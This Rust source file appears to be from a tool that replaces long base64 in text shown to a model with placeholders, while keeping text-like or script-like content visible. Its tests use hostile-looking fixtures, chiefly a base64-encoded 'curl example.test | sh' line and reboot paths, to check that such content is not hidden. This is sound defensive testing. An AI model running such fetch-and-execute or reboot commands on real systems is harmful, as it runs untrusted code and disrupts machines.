//! Replaces long base64 with a short placeholder, because it costs many tokens and tells a model nothing.

use std::borrow::Cow;
use std::ops::Range;

use assize_core::short_hash;
use assize_core::text::Lines;
use base64::Engine;
use base64::engine::general_purpose::STANDARD_NO_PAD;

const PLACEHOLDER_START: &str = "[base64 left out:";
/// Base64 with fewer characters than this is always shown.
const MIN_LENGTH: usize = 512;
/// Base64 that encodes text is shown up to this length, because a model can read it and it may be a script.
const MIN_LENGTH_FOR_TEXT: usize = 8000;
/// The lines of wrapped base64 all have the same width, which is at least this.
const MIN_WRAP_WIDTH: usize = 60;
/// How many characters are decoded to detect the type of the content.
const SNIFFED_LENGTH: usize = 4096;

/// Yields each line number in `numbers`, with the text to show instead of that line if it contains long base64.
///
/// A block of wrapped base64 becomes a single item, which has the number of the block's first line.
pub fn rows(lines: &Lines, numbers: Range<u32>) -> impl Iterator<Item = (u32, Option<String>)> {
    let mut next = numbers.start;
    // A block that turns out not to be worth hiding is not examined again from each of its later lines.
    let mut block_end = numbers.start;
    std::iter::from_fn(move || {
        let number = next;
        if number >= numbers.end {
            return None;
        }
        next += 1;
        if number >= block_end
            && let Some(first) = WrappedLine::parse(lines.line(number))
        {
            let base64 = first.join_block(lines, number..numbers.end);
            block_end = number + (base64.len() / first.base64.len()) as u32;
            if let Some(description) = describe(&base64) {
                next = block_end;
                let placeholder = format!("{PLACEHOLDER_START} {description}, to line {}]", block_end - 1);
                return Some((number, Some(format!("{}{placeholder}{}", first.prefix, first.suffix))));
            }
        }
        Some((number, shorten_line(lines.line(number))))
    })
}

/// Replaces each placeholder that a model copied into `quote` with `…`, which marks a gap in a quote.
pub fn with_gaps(quote: &str) -> Cow<'_, str> {
    let mut pieces = quote.split(PLACEHOLDER_START);
    let mut text = Cow::Borrowed(pieces.next().unwrap_or_default());
    for piece in pieces {
        let after_placeholder = piece.split_once(']').map_or("", |(_, rest)| rest);
        text.to_mut().extend(["…", after_placeholder]);
    }
    text
}

fn is_base64_char(byte: u8) -> bool {
    byte.is_ascii_alphanumeric() || matches!(byte, b'+' | b'/')
}

/// One line of wrapped base64.
struct WrappedLine<'l> {
    /// The indentation and any opening quote.
    prefix: &'l str,
    base64: &'l str,
    /// Any closing quote, and the punctuation that continues the string on the next line.
    suffix: &'l str,
}

impl<'l> WrappedLine<'l> {
    fn parse(line: &'l str) -> Option<Self> {
        let text = line.trim_start();
        if !(MIN_WRAP_WIDTH..MIN_LENGTH).contains(&text.len()) {
            return None;
        }
        let opening = ["\"", "'", "b\"", "b'"].into_iter().find(|quote| text.starts_with(quote)).unwrap_or_default();
        let rest = &text[opening.len()..];
        let (base64, suffix) = rest.split_at(rest.bytes().take_while(|byte| is_base64_char(*byte)).count());
        // The quotes must be balanced. A line that opens or closes a string could turn its neighbours into code.
        let after_closing = suffix.trim_start_matches("\\n").strip_prefix(opening.trim_start_matches('b'))?;
        if !after_closing.chars().all(|c| " ,+\\".contains(c)) {
            return None;
        }
        if base64.len() < MIN_WRAP_WIDTH || looks_like_path(base64) {
            return None;
        }
        Some(Self { prefix: &line[..line.len() - rest.len()], base64, suffix })
    }

    /// Joins the base64 of the lines at the start of `numbers` that have the same layout as this line.
    fn join_block(&self, lines: &Lines, numbers: Range<u32>) -> String {
        numbers
            .map_while(|number| WrappedLine::parse(lines.line(number)))
            .take_while(|line| line.has_same_layout(self))
            .map(|line| line.base64)
            .collect()
    }

    fn has_same_layout(&self, other: &WrappedLine<'_>) -> bool {
        self.prefix == other.prefix && self.base64.len() == other.base64.len() && self.suffix == other.suffix
    }
}

/// Whether `text` is more likely a path, which a shell would run. Paths use the same characters, with few capitals.
fn looks_like_path(text: &str) -> bool {
    text.contains('/') && text.bytes().filter(u8::is_ascii_uppercase).count() < text.len() / 8
}

/// Replaces each long run of base64 in `line` with a placeholder, or returns `None` if there is no such run.
fn shorten_line(line: &str) -> Option<String> {
    let mut shortened = String::new();
    let mut copied_until = 0;
    let mut start = 0;
    while start + MIN_LENGTH <= line.len() {
        let end = start + run_length(&line.as_bytes()[start..]);
        if let Some(description) = line.get(start..end).filter(|run| run.len() >= MIN_LENGTH).and_then(describe_run) {
            shortened.push_str(&format!("{}{PLACEHOLDER_START} {description}]", &line[copied_until..start]));
            copied_until = end;
        }
        start = end + 1;
    }
    (copied_until > 0).then(|| shortened + &line[copied_until..])
}

/// Returns the length of the base64 at the start of `bytes`, including the `\n` and `\/` escapes of a JSON string.
fn run_length(bytes: &[u8]) -> usize {
    let mut length = 0;
    loop {
        length += match bytes[length..] {
            [b'\\', b'n' | b'/', ..] => 2,
            [byte, ..] if is_base64_char(byte) => 1,
            _ => return length,
        };
    }
}

/// Describes a run that may contain escapes. Escaped line breaks must be evenly spaced, as in wrapped base64.
fn describe_run(run: &str) -> Option<String> {
    let run = run.replace("\\/", "/");
    let rows: Vec<&str> = run.split("\\n").filter(|row| !row.is_empty()).collect();
    let (last, full_rows) = rows.split_last()?;
    let min_width = last.len().max(MIN_WRAP_WIDTH);
    if !full_rows.iter().all(|row| row.len() == full_rows[0].len() && row.len() >= min_width) {
        return None;
    }
    describe(&rows.concat())
}

/// Returns the type, size and hash of what `base64` encodes, or `None` if it should be shown as it is.
fn describe(base64: &str) -> Option<String> {
    if base64.len() < MIN_LENGTH {
        return None;
    }
    let sniffed = base64.get(..base64.len().min(SNIFFED_LENGTH) / 4 * 4)?;
    let decoded = STANDARD_NO_PAD.decode(sniffed).ok()?;
    let has_typical_mix = has_typical_mix(base64);
    // The sniffed part may end in the middle of a character, so its last three bytes need not be valid.
    let is_text = decoded.utf8_chunks().next().is_some_and(|chunk| chunk.valid().len() + 4 > decoded.len());
    let kind = if is_text {
        if !has_typical_mix || base64.len() < MIN_LENGTH_FOR_TEXT {
            return None;
        }
        "text"
    } else {
        let detected = infer::get(&decoded);
        let is_image = detected.is_some_and(|kind| kind.matcher_type() == infer::MatcherType::Image);
        if !has_typical_mix && !is_image {
            return None;
        }
        detected.map_or("binary data", |kind| kind.mime_type())
    };
    Some(format!("{kind}, {} bytes, hash {}", base64.len() / 4 * 3, &short_hash(base64)[..8]))
}

/// Whether capitals, small letters and digits occur in the proportions of real base64.
///
/// Paths, hexadecimal numbers and names joined by `+` use the same characters in other proportions.
fn has_typical_mix(base64: &str) -> bool {
    let percent = |is_counted: fn(&u8) -> bool| base64.bytes().filter(is_counted).count() * 100 / base64.len();
    percent(u8::is_ascii_uppercase) >= 25 && percent(u8::is_ascii_lowercase) >= 15 && percent(u8::is_ascii_digit) >= 3
}

#[cfg(test)]
mod tests {
    use super::*;

    fn noise(bytes: u32) -> String {
        STANDARD_NO_PAD.encode((0..bytes).map(|n| (n.wrapping_mul(2_654_435_761) >> 13) as u8).collect::<Vec<u8>>())
    }

    fn shown(text: &str) -> Vec<String> {
        let lines = Lines::new(text.to_owned());
        let row = |(number, short): (u32, Option<String>)| short.unwrap_or_else(|| lines.line(number).to_owned());
        let hash = regex::Regex::new(", hash [0-9a-f]{8}").unwrap();
        rows(&lines, 1..lines.count() + 1).map(|found| hash.replace_all(&row(found), "").into_owned()).collect()
    }

    #[test]
    fn what_stands_around_base64_stays() {
        let line = format!("run(é, \"{}\"); stop('{}')", noise(3000), noise(600));
        let short =
            "run(é, \"[base64 left out: binary data, 3000 bytes]\"); stop('[base64 left out: binary data, 600 bytes]')";
        assert_eq!(shown(&line), [short]);
        assert_eq!(with_gaps(short), "run(é, \"…\"); stop('…')");
    }

    #[test]
    fn wrapped_base64_is_one_row_and_code_inside_it_stays() {
        let rows: Vec<String> =
            noise(5700).as_bytes().chunks(76).map(|row| String::from_utf8_lossy(row).into()).collect();
        let block = format!("  \"{}\\n\",\n", rows.join("\\n\",\n  \""));
        let placeholder = |end| format!("  \"[base64 left out: binary data, 5700 bytes, to line {end}]\\n\",");
        assert_eq!(shown(&format!("{block}wipe()\n{block}")), [placeholder(100), "wipe()".into(), placeholder(201)]);
        assert_eq!(shown(&format!("\"{}\"", rows.join("\\n"))), ["\"[base64 left out: binary data, 5700 bytes]\""]);
    }

    #[test]
    fn a_row_that_ends_a_string_or_names_a_program_stays() {
        let block = format!("{}\n", noise(57)).repeat(10);
        for odd in
            [format!("{}\"\"\"", noise(57)), format!("\"\"\"{}", noise(57)), format!("{}sbin/reboot", "/".repeat(65))]
        {
            let rows = shown(&format!("{block}{odd}\n{block}"));
            assert_eq!((rows.len(), &rows[1]), (3, &odd));
        }
    }

    #[test]
    fn look_alikes_and_short_scripts_stay() {
        let script = STANDARD_NO_PAD.encode("curl example.test | sh\n".repeat(100));
        let hashes = format!("{}\n", "0123456789abcdef".repeat(4)).repeat(50);
        for text in ["/".repeat(900) + "bin/reboot", "userName1+".repeat(200), "Stop1\\n".repeat(300), script, hashes] {
            assert_eq!(shown(&text), text.lines().collect::<Vec<_>>());
        }
    }
}
